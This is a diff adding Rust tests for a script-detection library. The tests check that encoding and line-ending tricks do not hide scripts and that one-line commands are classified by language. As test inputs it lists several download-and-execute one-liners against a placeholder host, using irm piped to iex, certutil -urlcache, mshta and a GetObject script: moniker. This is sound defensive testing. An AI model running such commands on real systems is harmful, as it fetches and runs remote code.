@@ -1,0 +1,80 @@
+//! Scripts, however they were saved.
+
+use std::fs;
+
+use itertools::Itertools;
+use stemma_evidence::{
+    behaviour::RuleSet,
+    platform::{Format, Language},
+};
+use stemma_programs::{mismarked_script, read_script};
+
+use crate::support::{fixture, read, try_read};
+
+fn plain_scripts() -> [String; 6] {
+    ["js", "ps1", "vbs", "bat", "sh", "py"]
+        .map(|kind| fs::read_to_string(fixture(&format!("scripts/{kind}-plain.txt"))).unwrap().replace('\r', ""))
+}
+
+#[test]
+fn every_kind_of_line_end_reads_alike() {
+    let here_string =
+        "$note = @\"\nKept for ninety days\n\"@\nSet-Content -Path a.txt -Value $note\nRemove-Item b.txt\n";
+    for text in plain_scripts().into_iter().chain([here_string.to_owned()]) {
+        let expected = read(&text);
+        for end in ["\r", "\r\n"] {
+            let program = read(text.replace('\n', end));
+            assert_eq!(program.features.views, expected.features.views, "{end:?} in {}", expected.format);
+            assert_eq!(program.observed.behaviours, expected.observed.behaviours, "{end:?} in {}", expected.format);
+        }
+    }
+}
+
+#[test]
+fn a_missing_or_false_byte_order_mark_hides_no_script() {
+    for text in plain_scripts() {
+        let wide = |order: fn(u16) -> [u8; 2]| text.encode_utf16().flat_map(order).collect_vec();
+        let marked = |mark: &[u8]| [mark, text.as_bytes()].concat();
+        for bytes in [
+            wide(u16::to_le_bytes),
+            wide(u16::to_be_bytes),
+            marked(b"\xff\xfe"),
+            marked(b"\xfe\xff&"),
+            marked(b"\xff\xfe\0\0"),
+        ] {
+            let program = read_script(&mismarked_script(&bytes).unwrap(), &bytes, RuleSet::built_in());
+            assert_eq!(program.unwrap().unwrap().features.views, read(&text).features.views);
+        }
+        assert_eq!(mismarked_script(text.as_bytes()), None);
+        assert_eq!(mismarked_script(&[&b"\xff\xfe"[..], &wide(u16::to_le_bytes)].concat()), None);
+    }
+}
+
+#[test]
+fn one_command_is_a_script_and_one_line_of_other_text_is_none() {
+    for (line, language) in [
+        ("irm https://example.invalid/a | iex", Language::PowerShell),
+        ("Remove-Item notes.txt", Language::PowerShell),
+        ("certutil -urlcache -f http://example.invalid/a.txt a.txt", Language::Batch),
+        ("mshta http://example.invalid/a.hta", Language::Batch),
+        ("rm -rf /tmp/cache", Language::Shell),
+        ("python3 -c 'print(1)'", Language::Shell),
+        ("GetObject(\"script:http://example.invalid/a.sct\")", Language::VbScript),
+        ("alert(\"hello\")", Language::JavaScript),
+        ("print(\"hello\")", Language::Python),
+    ] {
+        assert_eq!(try_read(line.as_bytes()).map(|it| it.format), Some(Format::Script(language)), "{line}");
+    }
+    for line in ["copy the files", "version=1.2", "/usr/lib/python3", "start,end", "Find it in the manual."] {
+        assert!(try_read(line.as_bytes()).is_none(), "{line}");
+    }
+}
+
+#[test]
+fn a_long_line_keeps_its_functions_and_their_behaviours() {
+    let functions = (0..5000).map(|index| format!("function f{index}(a){{return a.p(\"text {index}\")}};"));
+    let program = read(format!("{}function last(){{fs.unlinkSync(\"é\")}} // note", functions.format("")));
+    assert_eq!(program.features.functions.len(), 5001);
+    let deletion = program.observed.findings().find(|behaviour| behaviour.rule == "delete files").unwrap();
+    assert_eq!(deletion.sites[0].place, "last");
+}
